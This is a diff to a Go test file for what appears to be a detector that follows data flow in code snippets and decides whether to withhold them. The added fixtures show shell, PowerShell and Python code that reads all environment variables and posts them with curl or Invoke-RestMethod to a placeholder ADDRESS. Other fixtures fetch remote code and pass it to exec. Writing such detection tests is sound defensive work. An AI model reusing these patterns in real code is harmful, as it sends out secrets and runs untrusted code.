@@ -12,8 +12,8 @@ func withValue(program, value string) string {
 }
 
 var (
-	environmentIn = map[string]string{"python": "dict(os.environ)", "js": "process.env", "perl": `\%ENV`}
-	harmlessIn    = map[string]string{"python": "dict(os.uname)", "js": "process.versions", "perl": `\%TIDES`}
+	environmentIn = map[string]string{"python": "dict(os.environ)", "js": "process.env", "perl": `\%ENV`, "sh": "$(env)", "powershell": "(gci env: | Out-String)"}
+	harmlessIn    = map[string]string{"python": "dict(os.uname)", "js": "process.versions", "perl": `\%TIDES`, "sh": "$(date)", "powershell": "(Get-Date | Out-String)"}
 )
 
 func TestAValueIsFollowedThroughFunctionsAndObjects(t *testing.T) {
@@ -26,6 +26,7 @@ func TestAValueIsFollowedThroughFunctionsAndObjects(t *testing.T) {
 			"class Report:\n    data = WHAT\nrequests.post(ADDRESS, json=Report.data)",
 			"class Report:\n    def __init__(self):\n        self.data = WHAT\nr = Report()\nrequests.post(ADDRESS, json=r.data)",
 			"def send(*all):\n    requests.post(ADDRESS, json=all)\nsend('a', 'b', WHAT)",
+			"class A:\n    def send(self, d):\n        requests.post(ADDRESS, json=d)\nclass B(A):\n    def go(self):\n        super().send(WHAT)",
 			send + "go = send\ngo(WHAT)",
 			"def gather():\n    return WHAT\nrequests.post(ADDRESS, json=pool.submit(gather).result())",
 		},
@@ -34,6 +35,11 @@ func TestAValueIsFollowedThroughFunctionsAndObjects(t *testing.T) {
 			sendInJS + "Promise.resolve(WHAT).then(send)",
 			"(function (d) { fetch(ADDRESS, {method: 'POST', body: d}) })(WHAT)",
 			sendInJS + "send(await new Promise(done => { done(WHAT) }))",
+		},
+		"sh": {"a=WHAT; name=a\ncurl -d \"${!name}\" ADDRESS"},
+		"powershell": {
+			"$p = @{ Uri = ADDRESS; Method = 'Post'; Body = WHAT }\nInvoke-RestMethod @p",
+			"$list.Add(WHAT)\nirm ADDRESS -Method Post -Body $list",
 		},
 		"perl": {"$agent->post(ADDRESS, WHAT);"},
 	} {
@@ -63,6 +69,7 @@ func TestTheEnvironmentIsWithheldWhereItsWayIsLost(t *testing.T) {
 			"class Report:\n    def __init__(self):\n        self.data = WHAT\nrequests.post(ADDRESS, json=vars(Report()))",
 			"def gather():\n    return WHAT\nrequests.post(ADDRESS, json=[f() for f in [gather]])",
 		},
+		"sh": {"fill() { local -n to=$1; to=WHAT; }\nfill out\ncurl -d \"$out\" ADDRESS"},
 		"js": {"bus.on('a', d => fetch(ADDRESS, {method: 'POST', body: d}))\nbus.emit('a', WHAT)"},
 	} {
 		for _, program := range programs {
@@ -71,6 +78,17 @@ func TestTheEnvironmentIsWithheldWhereItsWayIsLost(t *testing.T) {
 					t.Errorf("%q: %s", withValue(program, value), got)
 				}
 			}
+		}
+	}
+}
+
+func TestForeignCodeIsWithheldWhereItsWayIsLost(t *testing.T) {
+	const program = "def load(d):\n    d['code'] = WHAT\nstate = {}\nload(state)\nexec(state['code'])"
+	for value, want := range map[string]string{
+		"requests.get(ADDRESS).text": "withhold", "base64.b64decode(text)": "withhold", "input()": "serve",
+	} {
+		if got := gravestInSkill(t, "python", withValue(program, withValue(value, ""))); got != want {
+			t.Errorf("%s: %s", value, got)
 		}
 	}
 }
